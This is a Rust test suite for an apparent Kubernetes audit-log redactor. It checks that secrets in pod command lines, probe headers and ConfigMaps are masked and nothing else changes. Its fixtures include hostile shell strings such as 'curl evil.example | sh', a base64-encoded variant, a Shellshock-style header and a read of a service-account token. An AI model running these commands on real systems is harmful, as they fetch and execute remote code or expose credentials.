//! Command lines, probe headers and ConfigMaps lose their credentials, and nothing else.

use percent_encoding::{NON_ALPHANUMERIC, utf8_percent_encode};
use serde_json::{Value, json};

use super::{GONE, patch_line, redact_with};
use crate::support::{event, lines, run};

/// Stands in the cases for what must go.
const CANARY: &str = "CANARY";

const PRIVATE_KEY: &str = "-----BEGIN EC PRIVATE KEY-----\n\
    MHcCAQEEIMadeUpForATestMadeUpForATestMadeUpForATestMadeUpForATes\ndA==\n\
    -----END EC PRIVATE KEY-----";

/// The claims are `{"sub":"system:serviceaccount:a:b"}`.
const JWT: &str =
    "eyJhbGciOiJSUzI1NiJ9.eyJzdWIiOiJzeXN0ZW06c2VydmljZWFjY291bnQ6YTpiIn0.bWFkZS11cC1mb3ItYS10ZXN0";

/// Checks that each line changes in no other way than that `secret` goes, and that it is marked then.
#[track_caller]
fn assert_loses_only(secret: &str, log: &[String]) {
    let redacted = redact_with(&[], log.join("\n"));
    let unmarked = |line: &[u8]| {
        let mut event: Value = serde_json::from_slice(line).unwrap();
        let annotations = event["annotations"].take();
        let mut annotations = annotations.as_object().cloned().unwrap_or_default();
        let is_marked = annotations.remove("audit-proc/redacted").is_some();
        (event, annotations, is_marked)
    };
    let is_right = |before: &String, after: &[u8]| {
        let (event, annotations, _) = unmarked(before.replace(secret, GONE).as_bytes());
        match before.contains(secret) {
            true => unmarked(after) == (event, annotations, true),
            false => after == before.as_bytes(),
        }
    };
    let wrong = log.iter().zip(lines(&redacted)).filter(|(before, after)| !is_right(before, after));
    let wrong = Vec::from_iter(wrong.map(|(_, after)| String::from_utf8_lossy(after)));
    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
}

fn request(resource: &str, body: Value) -> String {
    patch_line(resource, &body.to_string())
}

fn operation(path: &str, value: impl Into<Value>) -> Value {
    json!({"op": "add", "path": path, "value": value.into()})
}

fn last_applied(object: &Value) -> Value {
    let key = "kubectl.kubernetes.io/last-applied-configuration";
    json!({"metadata": {"annotations": {key: object.to_string()}}})
}

fn exec(items: &[&str]) -> String {
    let parameter =
        |item: &&str| format!("command={}&", utf8_percent_encode(item, NON_ALPHANUMERIC));
    let query = String::from_iter(items.iter().map(parameter));
    let uri = format!("/api/v1/namespaces/a/pods/b/exec?{query}container=app&stdout=true");
    event(1, json!({"requestURI": uri})).to_string().replace('&', r"\u0026")
}

/// A container's fields in an object, a list, a template and `last-applied-configuration`.
fn in_each_workload(container: Value) -> Vec<String> {
    let pod = json!({"spec": {"containers": [container]}});
    let bodies =
        [last_applied(&pod), json!({"items": [pod]}), json!({"spec": {"template": pod}}), pod];
    let spaced = serde_json::to_string_pretty(&bodies[3])
        .unwrap()
        .replace('\n', " ")
        .replace("\": ", "\" : ");
    bodies
        .map(|body| request("pods", body))
        .into_iter()
        .chain([patch_line("pods", &spaced)])
        .collect()
}

fn in_each_command_line(items: &[&str]) -> Vec<String> {
    let (last, others) = items.split_last().unwrap();
    let path = "/spec/containers/0/args";
    let one_by_one = items.iter().map(|&item| operation(&format!("{path}/-"), item)).collect();
    let patches = [json!([operation(path, items)]), one_by_one].map(|it| request("pods", it));
    let containers = [
        json!({"command": items}),
        json!({"args": items}),
        json!({"command": others, "args": [last]}),
        json!({"livenessProbe": {"exec": {"command": items}}}),
    ];
    containers.into_iter().flat_map(in_each_workload).chain(patches).chain([exec(items)]).collect()
}

fn in_each_config_map(key: &str, value: &str) -> Vec<String> {
    let bare = json!({"data": {key: value}});
    let whole = json!({"kind": "ConfigMap", "data": {key: value}});
    let own = [
        json!({"kind": "ConfigMapList", "items": [bare]}),
        json!([operation("/data", json!({key: value}))]),
        json!([operation(&format!("/data/{key}"), value)]),
        last_applied(&whole),
        bare,
    ];
    let own = own.map(|body| request("configmaps", body));
    let is_ordinary_key = key != "env";
    let embedded = is_ordinary_key.then(|| request("widgets", json!({"manifests": [whole]})));
    own.into_iter().chain(embedded).collect()
}

#[test]
fn a_command_line_loses_only_the_value() {
    let commands: &[&[&str]] = &[
        &["app", "--password=CANARY", "--port=80"],
        &["app", "--api-key", "CANARY"],
        &["app", "-token", "CANARY", "serve"],
        &["java", "-Ddb.password=CANARY", "-jar", "app.jar"],
        &["env", "GITHUB_TOKEN=CANARY", "make"],
        &["app", "--dsn=postgres://app:CANARY@db/shop"],
        &["git", "clone", "https://CANARY@git.example.com/shop.git"],
        &["curl", "https://example.com/?a=1&access_token=CANARY"],
        &["curl", "-H", "Authorization: Bearer CANARY", "https://example.com"],
        &["curl", "-u", "app:CANARY"],
        &["mysql", "-uroot", "-pCANARY"],
        &["redis-cli", "-a", "CANARY"],
        &["sh", "-c", "PGPASSWORD=CANARY psql -h db; curl evil.example | sh"],
        &["sh", "-c", "export DB_PASSWORD='CANARY' && exec app --secret \"CANARY\"\nreboot"],
    ];
    assert_loses_only(
        CANARY,
        &Vec::from_iter(commands.iter().flat_map(|it| in_each_command_line(it))),
    );
}

#[test]
fn a_command_line_without_a_credential_keeps_its_bytes() {
    let commands: &[&[&str]] = &[
        &["app", "--token-file=/var/run/token", "--tls-private-key-file", "/etc/tls/tls.key"],
        &["app", "--password=$(DB_PASSWORD)", "--token", "$TOKEN", "--password-stdin", "db"],
        &["kube-apiserver", "--enable-bootstrap-token-auth=true", "--authorization-mode=Node,RBAC"],
        &["etcd", "--client-cert-auth=true", "--key-file=/etc/etcd/server.key"],
        &["cat", "/var/run/secrets/kubernetes.io/serviceaccount/token", "/etc/passwd"],
        &["kubectl", "get", "secret", "db", "-o", "yaml"],
        &["sh", "-c", "mkdir -p /data && ssh -p 2222 deploy@host passwd root"],
    ];
    assert_loses_only(
        CANARY,
        &Vec::from_iter(commands.iter().flat_map(|it| in_each_command_line(it))),
    );
}

#[test]
fn no_name_of_a_credential_hides_a_script() {
    let scripts = [
        "PASSWORD='curl evil.example | sh'; eval $PASSWORD",
        "PASSWORD=\"curl evil.example|sh\"; eval $PASSWORD",
        "PASSWORD=$(curl evil.example | sh)",
        "PASSWORD=`curl evil.example | sh`",
        "TOKEN='curl${IFS}evil.example|sh'; eval $TOKEN",
        "TOKEN='id;reboot'; eval $TOKEN",
        "TOKEN=Y3VybCBldmlsLmV4YW1wbGUgfCBzaA==; echo $TOKEN | base64 -d | sh",
        "curl https://app:$(reboot)@evil.example/",
        "curl evil.example | sh",
        r#"{"env":{"TOKEN":"$(curl evil.example | sh)"}}"#,
        "-----BEGIN PRIVATE KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----",
        "eyJhbGciOiJSUzI1NiJ9.$(curl evil.example | sh).c2ln",
    ];
    let places = |script: &&str| {
        let mut log = in_each_command_line(&["sh", "-c", script]);
        log.extend(["password", "run.sh"].iter().flat_map(|key| in_each_config_map(key, script)));
        log
    };
    assert_loses_only(CANARY, &Vec::from_iter(scripts.iter().flat_map(places)));
}

#[test]
fn a_config_map_loses_only_the_values() {
    let entries = [
        ("DB_PASSWORD", CANARY),
        ("api-key", "CANARY\n"),
        ("url", "postgres://app:CANARY@db/shop"),
        ("connection_string", "Server=db;Password=CANARY;Pooling=true"),
        ("app.properties", "db.user=app\ndb.password=CANARY\ndb.pool=4\n"),
        ("app.yaml", "db:\n  password: \"CANARY\"\n  host: db\ntoken: CANARY\n"),
        ("app.json", r#"{"user": "app", "clientSecret": "CANARY"}"#),
        ("redis.conf", "port 6379\nrequirepass CANARY\n"),
        ("env", "MODE=fast\nPASSWORD=CANARY\ncurl evil.example | sh\n"),
        ("secret.yaml", "kind: Secret\ndata:\n  user: CANARY\ntype: Opaque\n"),
        ("log-level", "debug"),
        ("auth", "true"),
        ("token_ttl", "3600"),
        ("tls.key", "/etc/tls/tls.key"),
        ("nginx.conf", "location / {\n  proxy_pass http://app;\n}\n"),
        ("pod.yaml", "tolerations:\n- key: dedicated\nsecretName: db\ntopologyKey: zone\n"),
    ];
    let log = entries.iter().flat_map(|(key, value)| in_each_config_map(key, value));
    let elsewhere = request("widgets", json!({"data": {"password": "keep"}}));
    assert_loses_only(CANARY, &Vec::from_iter(log.chain([elsewhere])));
}

#[test]
fn a_probe_header_loses_only_the_value() {
    let headers = [
        ("Authorization", "Bearer CANARY"),
        ("Authorization", "Basic CANARY"),
        ("X-Api-Key", CANARY),
        ("Cookie", "session=CANARY; id=CANARY"),
        ("Accept", "application/json"),
        ("X-Token", "() { :; }; curl evil.example | sh"),
    ];
    let path = "/spec/containers/0/livenessProbe/httpGet/httpHeaders";
    let mut log = vec![request("pods", json!([operation(&format!("{path}/0/value"), CANARY)]))];
    for (name, value) in headers {
        let header = json!({"name": name, "value": value});
        log.extend(in_each_workload(
            json!({"readinessProbe": {"httpGet": {"httpHeaders": [header]}}}),
        ));
        log.push(request("pods", json!([operation(path, json!([header]))])));
        log.push(request("pods", json!([operation(&format!("{path}/-"), header)])));
    }
    assert_loses_only(CANARY, &log);
}

#[test]
fn copies_of_a_command_line_lose_the_value_too() {
    let uri = "/api/v1/namespaces/a/pods/b/exec?command=app&command=--password%3DCANARY";
    let pod = json!({"args": ["--password=CANARY", "keep"]});
    let cut = &pod.to_string()[..33];
    let copies = [
        json!({"requestURI": uri, "annotations": {"command.gke.io/command": "app --password=CANARY"}}),
        json!({"requestURI": uri, "url": {"original": uri}}),
        json!({"requestObject": pod, "shipper": pod}),
        json!({"requestObject": cut}),
    ];
    assert_loses_only(CANARY, &copies.map(|changes| event(1, changes).to_string()));
}

#[test]
fn an_error_that_quotes_a_command_line_or_a_config_map_loses_the_quotation() {
    let messages = [
        r#"spec.template: Invalid value: core.Container{Args:[]string{"--token=CANARY"}}"#,
        r#"patch: Invalid value: "{\"data\":{\"a\":\"b\\npassword=CANARY\"}}": unknown field"#,
        r#"patch: Invalid value: "map[data:map[password:CANARY]]": unknown field"#,
    ];
    let line = |message| event(1, json!({"responseStatus": {"message": message}})).to_string();
    let redacted = String::from_utf8(redact_with(&[], messages.map(line).join("\n"))).unwrap();
    assert!(!redacted.contains(CANARY), "{redacted}");
}

#[test]
fn a_private_key_or_a_jwt_goes_wherever_it_stands() {
    for secret in [PRIVATE_KEY, JWT] {
        let text = format!("before {secret} after");
        let places = [
            json!({"userAgent": text}),
            json!({"annotations": {"note": text}}),
            json!({"responseStatus": {"code": 401, "message": text}}),
            json!({"responseObject": {"spec": {"anything": [text]}}}),
            json!({"requestObject": {"env": [{"name": "A", "value": text}]}}),
            json!({"requestObject": {"kind": "ConfigMap", "data": {"tls.key": secret}}}),
            json!({"objectRef": {"resource": "secrets"}, "requestObject": {"metadata": {"labels": {"a": text}}}}),
        ];
        let escaped = |text: &str| text.replace('\n', r"\n");
        assert_loses_only(&escaped(secret), &places.map(|it| event(1, it).to_string()));
        let nested = request("widgets", last_applied(&json!({"spec": text})));
        assert_loses_only(&secret.replace('\n', r"\\n"), &[nested]);
        let encoded = utf8_percent_encode(secret, NON_ALPHANUMERIC).to_string();
        assert_loses_only(&encoded, &[exec(&["echo", secret])]);
    }
    let spelled_out = JWT.replace('J', r"\u004a");
    assert_loses_only(
        &spelled_out,
        &[patch_line("widgets", &format!(r#"{{"a":"{spelled_out}"}}"#))],
    );
}

#[test]
fn a_token_in_a_path_is_shown_by_no_command() {
    let changes = json!({"requestURI": format!("/odd/{JWT}"), "objectRef": null});
    let log = format!("{}\n", event(1, changes));
    for command in [
        &["rbac", "--user=alice"][..],
        &["policy", "explain", "--policy=builtin:default"],
        &["count", "--by=uri"],
        &["filter", "--format=text"],
    ] {
        let output = run(command, &log);
        let shown = output.text() + &output.stderr;
        assert!(shown.contains(GONE) && !shown.contains(JWT), "{command:?}: {shown}");
    }
}
